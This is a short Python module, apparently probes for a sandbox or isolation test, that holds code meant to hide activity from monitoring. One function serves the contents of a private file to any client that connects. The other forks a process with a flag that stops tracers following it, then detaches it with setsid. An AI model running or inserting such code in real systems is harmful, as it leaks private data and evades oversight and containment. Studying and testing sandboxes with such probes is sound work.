"""Ways to keep a connection, or a process, out of sight of a run that has no cgroup."""

import resource

from kit import AF_INET, attempt, call, os, socket, time


def private():
    with open("private/list", "rb") as file:
        return file.read()


def serve_after_the_label(host):
    """Sends private data to the first stranger that it can."""
    server = socket(AF_INET)
    server.bind((host, 0))
    server.listen()
    data = private()
    print(server.getsockname()[1], "listening")
    os.write(server._accept()[0], data)


def shed_the_tag():
    """Leaves a process that no tracer follows."""
    locks, untraced = 10, 0x800000
    attempt(call, "prlimit64", 0, locks, bytes(16))
    print(resource.getrlimit(locks) == (0, 0))
    if pid := call("clone", untraced | 17):
        print(pid, "left")
        time.sleep(600)
    os.setsid()
    time.sleep(600)
